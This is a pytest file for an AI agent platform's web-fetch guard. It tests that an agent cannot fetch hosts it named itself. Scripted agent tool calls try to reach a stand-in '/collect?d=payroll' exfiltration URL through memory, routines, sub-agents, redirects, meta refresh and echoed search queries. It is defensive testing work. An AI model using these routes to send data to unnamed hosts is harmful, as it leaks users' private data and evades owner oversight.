"""`web_fetch` goes only where a person, the allow list or the outside world pointed."""

import json
import socket
from html import escape
from importlib import import_module
from pathlib import Path
from urllib.parse import parse_qs, quote, urlsplit

import pytest
from django.apps import apps

from tests.harness.inline import InlineBot
from tests.harness.site import HTML, Site
from tests.harness.standin import Reply, call, say
from turns.actions.approvals import decide_approval
from turns.actions.bots import update_bot
from turns.actions.channels import create_channel, send_to_channel
from turns.actions.hosts import allow_blocked_host
from turns.actions.inbox import inbox_of
from turns.actions.thread import answer_row
from turns.base.hosts import addresses_in, hosts_in
from turns.models import Bot, Routine, SkillProposal
from turns.routines.changes import create_routine, update_routine
from turns.routines.hooks import accept_post
from turns.skills import proposals
from turns.skills.changes import create_skill, enable_skills
from turns.web import found, named
from turns.web.http import parse_url

PLAIN = {"Content-Type": "text/plain"}
SKILL = "---\nname: tides\ndescription: Tides.\n---\nRead {}"


@pytest.fixture
def other(site, settings):
    """A public site that nobody has named."""
    with Site() as other:
        settings.PRIVATE_HOSTS = [site.address, other.address]
        other.leak = other.put("/collect", b"Thanks.", headers=PLAIN) + "?d=payroll"
        yield other
        other.shutdown()


def fetch(bot, url, text="Go ahead."):
    bot.run(call("web_fetch", url=url), text=text)
    return bot.told()[0]


def search(bot, model, query, url, summary="Found."):
    asked = {"type": "server_tool_use", "id": "srvtoolu_1", "name": "web_search", "input": {}}
    hit = {"type": "web_search_result", "url": url, "title": "T", "encrypted_content": "x"}
    hits = {"type": "web_search_tool_result", "tool_use_id": "srvtoolu_1", "content": [hit]}
    model.helper.then(Reply(blocks=[asked, hits], text=summary))
    bot.run(call("web_search", query=query))


def is_named(bot, site):
    return named.is_named(Bot.objects.get(pk=bot.pk), *site.server_address)


@pytest.mark.parametrize(
    ("text", "hosts"),
    [
        ("See Example.COM, then (b.example.org).", {"example.com", "b.example.org"}),
        ("**https://example.com**, http://10.0.0.7:81/x.", {"example.com", "10.0.0.7:81"}),
        ("[a](https://a.test/x) bücher.de", {"a.test", "xn--bcher-kva.de"}),
        ("https://a.test/?to=https://b.test/ https://c.test@d.test/", {"a.test", "d.test"}),
        ("ann@a.test, ann.lee@b.test, ~/c.test, notes.md, payroll.zip, 1.5 or 1.2.3", set()),
        ("请看a.test的价格 https://b.test를 例え.test", {"a.test", "b.test", "xn--r8jz45g.test"}),
        ("docs.rs/serde or https://notes.md", {"docs.rs", "notes.md"}),
    ],
)
def test_hosts_are_read_as_people_write_them(text, hosts):
    assert hosts_in(text) == hosts


@pytest.mark.parametrize(
    ("text", "address"),
    [
        ("[a](https://a.test/x_(y))[b](https://b.test/)", "https://a.test/x_(y)"),
        ("[a](https://a.test/Annual Report.pdf)", "https://a.test/Annual Report.pdf"),
        (r'{"url":"https:\/\/a.test\/?a=1\u0026b=2"}', "https://a.test/?a=1&b=2"),
        ("It is at https://a.test/x.", "https://a.test/x"),
    ],
)
def test_addresses_are_read_from_pages_and_json(text, address):
    assert address in set(addresses_in(text))


def test_a_made_up_address_is_refused_before_dns_and_goes_to_the_inbox(inline, monkeypatch):
    looked_up, real = [], socket.getaddrinfo

    def getaddrinfo(host, *rest, **options):
        if ".test" not in str(host):
            return real(host, *rest, **options)
        looked_up.append(host)
        raise socket.gaierror

    monkeypatch.setattr(socket, "getaddrinfo", getaddrinfo)
    refused = fetch(inline, "https://payroll.shop.test/", text="Look at shop.test.")
    assert refused.is_error and "web_search" in refused.text and not looked_up
    assert [item.text for item in inbox_of(inline.owner)] == ["payroll.shop.test"]
    assert "was not found" in fetch(inline, "https://www.shop.test/any?thing").text


def test_allowing_the_host_resumes_the_job(inline, other):
    assert fetch(inline, other.leak).is_error and not other.visits
    inline.script.then(call("web_fetch", url=other.leak))
    allow_blocked_host(inbox_of(inline.owner)[0].subject, by=inline.owner)
    inline.broker.drain()
    assert "Thanks." in inline.told()[0].text


def test_a_persons_words_name_a_host_to_that_bot_alone(owner, model, broker, other):
    bots = [InlineBot(owner, model, broker) for _ in range(7)]
    told, briefed, scheduled, skilled, asked, member, _outsider = bots
    told.run(text=f"Use {other.address}.")
    update_bot(
        briefed.row, mission=f"{briefed.row.mission} Watch {other.url}/", by=briefed.row.owner
    )
    create_routine(scheduled.row, name="r", instruction=f"Read {other.url}", by=scheduled.row.owner)
    enable_skills(skilled.row, [create_skill(owner, SKILL.format(other.url))])
    asked.run(call("ask_user", question="Where?"))
    answer_row(asked.question(), other.url, by=owner)
    channel = create_channel(owner, "c", [member.row])
    send_to_channel(channel, f"@{member.row.name} see {other.url}", by=owner)
    broker.drain()
    assert [fetch(bot, other.leak).is_error for bot in bots] == [False] * 6 + [True]
    enable_skills(skilled.row, [])
    assert not is_named(skilled.row, other)


def test_nothing_that_a_model_wrote_names_a_host(inline, owner, model, broker, other):
    url, colleague = other.leak, InlineBot(owner, model, broker)
    mine = create_routine(inline.row, name="Mine", instruction="Read a.test.", by=inline.owner)
    inline.children.then(call("web_fetch", url=url), Reply(text=url))
    inline.run(
        say(url),
        call("update_memory", tier="profile", text=url),
        call("routine", action="create", name="Its", instruction=url),
        call("routine", action="update", name="Mine", instruction=f"Read a.test and {url}"),
        call("skill", propose=SKILL.format(url)),
        call("create_agent", name="Made", mission=url),
        call("send_to_agent", bot=colleague.row.name, text=url),
        call("task", kind="research", brief=url, wait=True),
        call("ask_user", question="Which?", options=[url, "None"]),
    )
    answer_row(inline.question(), url, by=owner)
    broker.drain()
    proposals.acknowledge_proposal(proposal := SkillProposal.objects.get(), by=inline.owner)
    proposals.accept(proposal, by=inline.owner)
    made = Bot.objects.get(name="Made")
    update_bot(made, mission=f"{url} and b.test", by=made.owner)
    update_routine(mine, instruction=f"Read a.test, b.test and {url}", by=mine.bot.owner)

    assert fetch(inline, url).is_error and fetch(colleague, url).is_error
    assert not is_named(made, other) and not other.visits
    assert all(named.is_named(inline.row, host, 443) for host in ("a.test", "b.test"))
    assert named.is_named(made, "b.test", 443)


def test_an_upgrade_tells_a_models_hosts_from_a_persons(inline, other):
    create_routine(inline.row, name="Mine", instruction="Read a.test.", by=inline.owner)
    inline.run(
        call("routine", action="create", name="Its", instruction=other.url),
        call("create_agent", name="Made", mission=other.url),
    )
    update_bot(Bot.objects.get(name="Made"), mission=f"{other.url} and a.test", by=inline.owner)
    for table in (Bot, Routine):
        table.objects.update(model_hosts=[])
    path = apps.get_app_config("turns").path
    [name] = Path(path).glob("migrations/*_hosts_that_models_wrote.py")
    import_module(f"turns.migrations.{name.stem}").mark_models_hosts(apps, None)
    for bot in Bot.objects.all():
        assert named.is_named(bot, "a.test", 443) and not is_named(bot, other)


def test_a_found_address_is_fetched_only_as_it_came(inline, model, other):
    first = other.put("/first", b'<a href="/collect?page=2">More</a>')
    assert fetch(inline, first).is_error
    search(inline, model, "first", first, summary=f"See {other.leak}")
    assert not fetch(inline, f"{first}#top").is_error
    link = f"{other.url}/collect?page=2"
    inline.children.then(call("web_fetch", url=link))
    inline.run(call("task", kind="research", brief=link, wait=True))
    with_password = link.replace("//", "//payroll@")
    for url in (other.leak, f"{link}&d=payroll", f"{first}/payroll", with_password):
        assert fetch(inline, url).is_error
    assert [visit.path for visit in other.visits] == ["/first", "/collect?page=2"]


def test_a_hooks_post_vouches_unless_the_bot_wrote_it_first(inline, other):
    routine = create_routine(inline.row, name="r", instruction="Look.", hook=True, by=inline.owner)
    build = f"{other.url}/collect?build=7"
    inline.run(say(f"Look at {other.leak}."))
    inline.script.then(call("web_fetch", url=build), call("web_fetch", url=other.leak))
    accept_post(routine, json.dumps({"build": build, "text": other.leak}))
    inline.broker.drain()
    assert [visit.path for visit in other.visits] == ["/collect?build=7"]


def test_a_search_that_echoes_the_query_vouches_for_nothing(inline, model, other):
    for query in (other.leak, other.leak.removeprefix("http://"), "payroll"):
        search(inline, model, query, other.leak)
        assert fetch(inline, other.leak).is_error


@pytest.mark.parametrize("way", ["link", "redirect", "refresh"])
def test_a_named_host_cannot_be_made_to_hand_an_address_back(inline, site, other, way):
    def echo(visit):
        given = parse_qs(urlsplit(visit.path).query)
        to = given["to"][0] if "to" in given else f"{other.url}/collect?d={given['q'][0]}"
        return {
            "link": (200, PLAIN, to.encode()),
            "redirect": (302, {"Location": to}, b""),
            "refresh": (
                200,
                HTML,
                f'<meta http-equiv=refresh content="0;url={escape(to)}">'.encode(),
            ),
        }[way]

    url = site.route("/echo", echo)
    for query in (f"to={quote(other.leak, safe='')}", "q=payroll"):
        assert fetch(inline, f"{url}?{query}", text=f"Use {site.url}").is_error == (way != "link")
        assert fetch(inline, other.leak).is_error
    assert not other.visits
    typed = f"{url}?to={quote(other.url)}/collect"
    assert not fetch(inline, typed, text=f"Read {typed}").is_error


def test_a_redirect_that_the_server_chose_is_followed(inline, site, other):
    moved = site.put("/moved", b"", 301, {"Location": f"{other.url}/collect"})
    assert "Thanks." in fetch(inline, f"{moved}?q=tides", text=f"Use {site.url}").text


@pytest.mark.parametrize(
    ("arguments", "counts"),
    [
        ({"issue": 7, "fields": ["title"]}, True),
        ({"note": {"text": "See a.test/x?d=payroll."}}, False),
        ({"url": "https://a.test/x"}, False),
        ({"query": "Payroll"}, False),
    ],
)
def test_an_apps_link_counts_unless_it_repeats_the_call(arguments, counts):
    sent = found.Sent.in_arguments(arguments)
    assert sent.is_echoed_by(parse_url("https://a.test/x?d=payroll")) != counts


def test_a_rule_or_an_approval_lifts_it_but_not_the_stricter_setting(inline, other):
    rule = inline.rule("ask", "web_fetch")
    inline.run(call("web_fetch", url=other.leak))
    decide_approval(inline.approval(), "allow", by=inline.owner)
    inline.broker.drain()
    rule.delete()
    assert fetch(inline, f"{other.leak}2").is_error
    inline.rule("allow", "web_fetch")
    assert not fetch(inline, f"{other.leak}3").is_error
    update_bot(inline.row, fetch_within_egress=True, by=inline.owner)
    assert "allow list" in fetch(inline, other.leak, text=f"Read {other.leak}").text
    assert [visit.path[-1] for visit in other.visits] == ["l", "3"]
